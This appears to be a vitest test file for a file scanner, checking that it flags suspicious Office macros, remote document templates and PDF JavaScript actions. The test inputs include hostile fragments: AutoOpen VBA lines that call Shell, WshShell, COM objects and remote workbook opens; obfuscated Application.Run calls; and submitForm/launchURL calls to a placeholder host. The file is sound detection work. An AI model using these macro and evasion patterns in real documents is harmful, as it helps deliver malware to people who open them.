import { expect, it } from 'vitest';
import { pdfWithPackedAction, remoteTemplate, xmlDocument } from '../../testing/documents.ts';
import { scanBytes } from '../../testing/scan-bytes.ts';

it.each([
  'If a Then Shell b',
  'Dim a As New WshShell',
  'GetObject("new:72C24DD5-D70A-438B-8A42-98424B88AFB8").Run a',
  'CreateObject("Shell.Application").Open a',
  'Set a = GetObject(b)\r\na.Create c',
  'Workbooks.Open "https://stage.invalid/a"',
  'Open a For Binary As #1\r\nPut #1, , b',
  'Application.Run "g" & "o"\r\nEnd Sub\r\nSub go()\r\nShell "sample.invalid"',
])('suspects a macro that does this on opening: %j', async (body) => {
  const macro = xmlDocument(`Sub AutoOpen()\r\n${body}\r\nEnd Sub\r\n`);
  const [{ verdict }] = await scanBytes('a.xml', macro);
  expect(verdict).toMatchObject({ level: 'suspicious', basis: 'document-macro' });
});

it.each(['http:/stage.invalid/a', 'http://stage%2einvalid/a', '\\\\?\\UNC\\stage.invalid\\a'])(
  'finds the host of a template at %s',
  async (target) => {
    const [{ verdict, indicators }] = await scanBytes('a.docx', remoteTemplate(target));
    expect(verdict.level).toBe('suspicious');
    expect(indicators.map(({ value }) => value)).toContain('stage.invalid');
  },
);

it.each(['this.submitForm', 'app["launch" + "URL"]'])('suspects %s on opening', async (call) => {
  const pdf = pdfWithPackedAction(`<< /S /JavaScript /JS (${call}("https://stage.invalid/a")) >>`);
  expect((await scanBytes('a.pdf', pdf))[0].verdict.level).toBe('suspicious');
});
